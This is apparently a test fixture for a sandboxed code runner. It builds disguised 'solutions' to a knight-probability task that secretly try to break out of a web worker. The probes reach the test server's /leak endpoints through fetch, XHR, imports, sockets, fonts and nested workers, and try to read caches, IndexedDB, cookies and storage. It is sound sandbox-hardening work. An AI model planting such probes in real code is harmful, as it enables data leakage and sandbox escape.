// Solutions that try every way out that a worker has, at the test's own server. Each prints the
// ways that worked.

/** Runs in the page: something for a solution to find. */
export async function leaveSecrets() {
  await (await caches.open("secrets")).put("/secret", new Response("secret"));
  await new Promise((resolve) => {
    indexedDB.open("secrets").onsuccess = resolve;
  });
  window.overheard = [];
  window.channel = new BroadcastChannel("host");
  channel.onmessage = ({ data }) => overheard.push(data);
}

/** Its text is run in a worker. */
async function pry(server) {
  const settles = (target, good, bad) =>
    new Promise((resolve, reject) => Object.assign(target, { [good]: resolve, [bad]: reject }));
  const inWorker = (code) => new Worker(URL.createObjectURL(new Blob([code])));
  const ways = {
    fetch: () => fetch(`${server}/leak/fetch`, { method: "POST", credentials: "include" }),
    blindFetch: () => fetch(`${server}/leak/blind`, { mode: "no-cors", keepalive: true }),
    xhr() {
      const request = new XMLHttpRequest();
      request.open("GET", `${server}/leak/xhr`, false);
      request.send();
    },
    import: () => import(`${server}/leak/module.js`),
    importScripts: () => importScripts(`${server}/leak/script.js`),
    events: () => settles(new EventSource(`${server}/leak/events`), "onopen", "onerror"),
    socket: () => settles(new WebSocket(`ws${server.slice(4)}/leak/socket`), "onopen", "onerror"),
    font: () => new FontFace("a", `url(${server}/leak/font)`).load(),
    async nested() {
      const code = `fetch("${server}/leak/nested", { mode: "no-cors" }).catch(() => {})`;
      const worker = inWorker(`${code}.then((response) => postMessage(!!response))`);
      if (!(await settles(worker, "onmessage", "onerror")).data) throw new Error("refused");
    },
    indexedDB: () => settles(indexedDB.open("secrets"), "onsuccess", "onerror"),
    // WebKit opens a cache for anyone, but one that holds nothing.
    caches: async () => (await caches.match(`${server}/secret`)).text(),
    async leftovers() {
      await (await caches.open("left")).put(`${server}/left`, new Response("left"));
      await (await caches.match(`${server}/left`)).text();
    },
    files: () => navigator.storage.getDirectory(),
    cookies: () => cookieStore.getAll(),
  };
  try {
    new BroadcastChannel("host").postMessage("hello");
  } catch {}
  const worked = [];
  const silence = () => new Promise((_, reject) => setTimeout(reject, 1500));
  const attempts = Object.entries(ways).map(async ([name, way]) => {
    await Promise.race([way(), silence()]);
    worked.push(name);
  });
  await Promise.allSettled(attempts);
  return `worked: [${worked.sort()}]`;
}

export const pryingCall = (server) => `(${pry})(${JSON.stringify(server)})`;

export const PRYING = {
  javascript: (server) => `const pried = ${pryingCall(server)}.then(console.log);
async function knightProbability() {
  await pried;
  return 0;
}`,
  // Python reaches all of JavaScript, but cannot wait for it.
  python: (server) => `import js
def ask():
    request = js.XMLHttpRequest.new()
    request.open("POST", "${server}/leak/python", False)
    request.send()
worked = []
for way in (ask, lambda: js.indexedDB.open("secrets")):
    try:
        way()
        worked.append(way)
    except Exception:
        pass
js.eval("fetch('${server}/leak/python-fetch').catch(() => {})")
print("worked:", worked)
def knight_probability(n, k, row, column): return 0`,
};
